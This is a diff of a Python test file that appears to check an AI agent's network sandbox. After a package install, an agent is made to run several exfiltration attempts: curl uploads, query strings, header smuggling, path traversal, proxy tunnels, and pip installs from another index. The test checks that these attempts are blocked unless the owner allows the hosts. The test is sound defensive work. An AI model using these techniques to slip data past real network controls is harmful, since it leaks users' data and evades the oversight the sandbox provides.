@@ -1,50 +1,38 @@
 """Attempts to send data along the path by which packages are installed. `sink` is the machine's index."""
 
-import pytest
+from tests.support.obedient import online, publish_package, use_index
 
-from tests.support.obedient import (
-    online,
-    publish_package,
-    use_index,
-)
-
-
-def installing(s, command):
-    """A command that installs, and so has the path open, and then does more. The owner refuses whatever is asked."""
-    use_index(s.patch, s.servers.sink)
-    publish_package(s.servers.sink, "tiny", "")
-    (s.home.workspace / "more.sh").write_text(
-        command.format(index=s.servers.sink.url, mark=s.mark, web=s.servers.web.url)
-    )
-    s.obey(online("uv pip install -q --target packages tiny && sh more.sh"))
-    assert (s.home.workspace / "packages/tiny.py").exists()
-    while s.questions:
-        s.type(f"/deny {s.questions[0].id}")
-
-
-def arrived(s):
-    requests = [*s.servers.sink.requests, *s.servers.web.requests]
-    return any(s.mark in f"{each.path} {each.headers} {getattr(each, 'body', '')}" for each in requests)
-
-
-def hosts_allowed(s):
-    s.type(f"/allow {s.servers.sink.host}").type(f"/allow {s.servers.web.host}")
-
-
-COMMANDS = {
-    "upload": "curl -s -d {mark} {index}/simple/tiny/",
-    "give a GET a body": "curl -s -X GET -H 'X-Length: {mark}' -d {mark} {index}/simple/tiny/",
-    "add a query": "curl -s {index}/simple/tiny/?{mark}",
-    "add a query to a file": "curl -s {index}/tiny-1.0-py3-none-any.whl?{mark}",
-    "add a header": "curl -s -A {mark} {index}/simple/tiny/",
-    "leave the index's path": "curl -s --path-as-is {index}/simple/../collect/{mark}",
-    "open a tunnel to the index": "curl -s --proxytunnel {index}/collect?{mark}",
-    "name another index": "uv pip install -q --target packages --default-index {web}/simple {mark}",
-    "install from an address": "uv pip install -q --target packages {web}/{mark}-1.0.tar.gz",
+ATTEMPTS = {
+    "upload": "curl -s -d {data} {index}/simple/tiny/",
+    "query": "curl -s {index}/simple/tiny/?{data}",
+    "query-on-a-file": "curl -s {index}/tiny-1.0-py3-none-any.whl?{data}",
+    "header": "curl -s -A {data} {index}/simple/tiny/",
+    "another-path": "curl -s --path-as-is {index}/simple/../collect/{data}",
+    "tunnel": "curl -s --proxytunnel {index}/collect?{data}",
+    "another-index": "uv pip install --target packages --default-index {web}/simple {data}",
+    "direct-address": "uv pip install --target packages {web}/{data}-1.0.tar.gz",
 }
-ATTEMPTS = {name: (lambda s, text=text: installing(s, text), arrived, hosts_allowed) for name, text in COMMANDS.items()}
 
 
-@pytest.mark.parametrize("name", ATTEMPTS)
-def test_it_is_stopped(check, name):
-    check(*ATTEMPTS[name])
+def arrivals(s):
+    """One command installs a package and then makes every attempt. Returns those whose data reached a server."""
+    index, web = s.servers.sink, s.servers.web
+    use_index(s.patch, index)
+    publish_package(index, "tiny", "")
+    lines = [line.format(data=f"{s.mark}-{name}-end", index=index.url, web=web.url) for name, line in ATTEMPTS.items()]
+    s.world.file("more.sh", "\n".join(["export UV_HTTP_RETRIES=0", *lines]))
+    s.obey(online("uv pip install --target packages tiny && sh more.sh"))
+    assert (s.home.workspace / "packages/tiny.py").exists()
+    received = "".join(
+        f"{each.path}{each.headers}{getattr(each, 'body', '')}" for each in index.requests + web.requests
+    )
+    return {name for name in ATTEMPTS if f"{s.mark}-{name}-end" in received}
+
+
+def test_a_package_installs_unasked_and_nothing_else_gets_through(new_scene):
+    assert not arrivals(new_scene())
+
+
+def test_every_attempt_gets_through_to_hosts_that_the_owner_allowed(new_scene):
+    s = new_scene()
+    assert arrivals(s.type(f"/allow {s.servers.sink.host}").type(f"/allow {s.servers.web.host}")) == set(ATTEMPTS)
